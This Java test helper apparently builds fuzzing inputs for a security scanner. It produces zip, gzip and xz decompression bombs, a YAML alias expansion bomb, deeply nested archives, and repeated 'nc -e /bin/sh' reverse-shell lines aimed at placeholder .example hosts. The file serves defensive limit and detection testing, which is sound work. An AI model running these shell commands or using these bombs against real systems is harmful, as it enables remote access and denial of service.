package dev.skillmoat.fuzz;

import static java.nio.charset.StandardCharsets.UTF_8;

import dev.skillmoat.skill.Limits;
import java.io.ByteArrayOutputStream;
import java.io.IOException;
import java.io.OutputStream;
import java.io.RandomAccessFile;
import java.nio.file.Files;
import java.nio.file.Path;
import java.util.Arrays;
import java.util.Base64;
import java.util.HashMap;
import java.util.Map;
import java.util.TreeMap;
import java.util.zip.Deflater;
import java.util.zip.GZIPOutputStream;
import java.util.zip.ZipEntry;
import java.util.zip.ZipOutputStream;
import org.tukaani.xz.LZMA2Options;
import org.tukaani.xz.XZOutputStream;

/** Makes inputs that are too large or too many to keep as files. */
final class Bulk {
  private static final byte[] NOTE = "The notes are sorted by date and title.\n".getBytes(UTF_8);
  private static final byte[] MIB_OF_SPACES = repeated(" ", 1 << 20);

  private Bulk() {}

  static byte[] repeated(String text, int size) {
    return Arrays.copyOf(text.repeat(size / text.length() + 1).getBytes(UTF_8), size);
  }

  static void files(Path folder, int count) throws IOException {
    for (int i = 0; i < count; i++) {
      Files.write(folder.resolve(i + ".txt"), NOTE);
    }
  }

  static void sparse(Path file, long size) throws IOException {
    try (var open = new RandomAccessFile(file.toFile(), "rw")) {
      open.setLength(size);
    }
  }

  static byte[] zip(Map<String, byte[]> members) throws IOException {
    var bytes = new ByteArrayOutputStream();
    try (var zip = new ZipOutputStream(bytes)) {
      for (Map.Entry<String, byte[]> member : new TreeMap<>(members).entrySet()) {
        var entry = new ZipEntry(member.getKey());
        entry.setTime(1L << 40);
        zip.putNextEntry(entry);
        zip.write(member.getValue());
      }
    }
    return bytes.toByteArray();
  }

  static byte[] members(int count) throws IOException {
    Map<String, byte[]> members = new HashMap<>();
    for (int i = 0; i < count; i++) {
      members.put(i + ".txt", NOTE);
    }
    return zip(members);
  }

  static byte[] nested(int depth) throws IOException {
    return depth == 0 ? NOTE : zip(Map.of("inner", nested(depth - 1)));
  }

  static byte[] layers(int count) {
    return count == 0 ? NOTE : Base64.getEncoder().encode(layers(count - 1));
  }

  static byte[] zipBomb() throws IOException {
    var bytes = new ByteArrayOutputStream();
    try (var zip = new ZipOutputStream(bytes)) {
      zip.setLevel(Deflater.BEST_SPEED);
      zip.putNextEntry(new ZipEntry("a.txt"));
      for (long size = 0; size <= Limits.EXPANDED_BYTES; size += MIB_OF_SPACES.length) {
        zip.write(MIB_OF_SPACES);
      }
    }
    return bytes.toByteArray();
  }

  static byte[] gzipBomb() throws IOException {
    var bytes = new ByteArrayOutputStream();
    return gibibyte(new GZIPOutputStream(bytes), bytes);
  }

  static byte[] xzBomb() throws IOException {
    var bytes = new ByteArrayOutputStream();
    return gibibyte(new XZOutputStream(bytes, new LZMA2Options(0)), bytes);
  }

  /** Both formats allow one stream after another. */
  private static byte[] gibibyte(OutputStream packer, ByteArrayOutputStream packed)
      throws IOException {
    try (packer) {
      packer.write(MIB_OF_SPACES);
    }
    for (int doubling = 0; doubling < 10; doubling++) {
      packed.writeBytes(packed.toByteArray());
    }
    return packed.toByteArray();
  }

  static String aliases() {
    var yaml = new StringBuilder("a0: &a0 x\n");
    for (int i = 1; i <= 30; i++) {
      yaml.append("a%d: &a%d [%s]\n".formatted(i, i, ("*a" + (i - 1) + ", ").repeat(10)));
    }
    return yaml.toString();
  }

  static byte[] findings(int lines) {
    var script = new StringBuilder();
    for (int i = 0; i < lines; i++) {
      script.append("nc -e /bin/sh host").append(i).append(".example 1\n");
    }
    return script.toString().getBytes(UTF_8);
  }
}
